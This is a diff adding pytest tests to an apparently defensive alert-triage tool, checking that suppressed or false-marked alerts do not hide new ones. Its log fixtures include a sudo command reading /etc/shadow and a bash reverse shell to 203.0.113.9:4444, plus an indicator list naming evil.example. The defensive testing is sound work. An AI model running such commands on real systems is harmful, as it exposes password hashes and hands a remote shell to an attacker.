@@ -8,6 +8,9 @@ from datetime import date
 from pathlib import Path
 
 import pytest
+from host_logs import line
+from sigma_files import rule, text_of
+from sites import Logs
 
 import vedette
 from vedette import Investigation
@@ -190,3 +193,46 @@ def test_the_command_shows_verdicts_and_does_not_fail_on_false_ones(add, case, g
     assert "ours \\x1b[31m" in text
     (incident,) = json.loads(to_json(vedette.open_case(case)))["incidents"]
     assert (incident["verdict"], incident["notes"][0]["text"]) == ("false", "ours \x1b[31m")
+
+
+@pytest.fixture
+def sigma_rules(tmp_path):
+    source = {"product": "linux", "service": "sshd"}
+    rules = [rule([word], word, source, id=word) for word in ("noisy", "exploit")]
+    (path := tmp_path / "rules.yml").write_text(text_of(*rules))
+    return path
+
+
+def test_suppressing_one_rule_on_a_host_hides_no_other(add, case, sigma_rules):
+    (incident,) = add(
+        line(0, "noisy") + line(1, "other") + line(2, "noisy"), rules=sigma_rules
+    ).incidents
+    opened = Investigation(case)
+    assert opened.events_behind(incident.findings[0]).totals == {"log": 2}
+    (kept,) = opened.suppress_like(incident.id, "ours")
+    assert (kept.rule.kind, opened.queue().total) == ("sigma:noisy", 0)
+    later = add(line(60, "noisy") + line(90, "exploit"), rules=sigma_rules)
+    assert [each.rule for each in later.findings] == ["exploit"]
+    assert opened.queue().incidents == later.incidents
+
+
+def test_a_false_indicator_dismisses_no_other(add, case, tmp_path):
+    (listed := tmp_path / "bad.txt").write_text("203.0.113.0/28\nstale.example\nevil.example\n")
+    logs = Logs()
+    for n in (1, 2):
+        logs.visit(n, "10.0.0.5", f"198.51.100.{n}", "stale.example")
+    (incident,) = add(logs, intel=listed).incidents
+    Investigation(case).mark(incident.id, "false")
+    logs.visit(3 * DAY, "10.0.0.5", "198.51.100.77", "evil.example")
+    later = add(logs, intel=listed, models=vedette.learn_from_verdicts(case).model)
+    assert [each.rule for each in later.findings if each.severity >= "medium"] == ["evil.example"]
+
+
+def test_another_sign_on_the_same_host_is_not_more_of_the_same(add, case):
+    def ran(at, command):
+        return line(at, f"ada : TTY=pts/0 ; PWD=/tmp ; USER=root ; COMMAND={command}", "sudo")
+
+    (incident,) = add(ran(0, "/bin/cat /etc/shadow")).incidents
+    Investigation(case).suppress_like(incident.id, "an audit")
+    later = add(ran(60, "/bin/bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
+    assert [each.rule for each in later.findings] == ["ran hidden or downloaded code"]
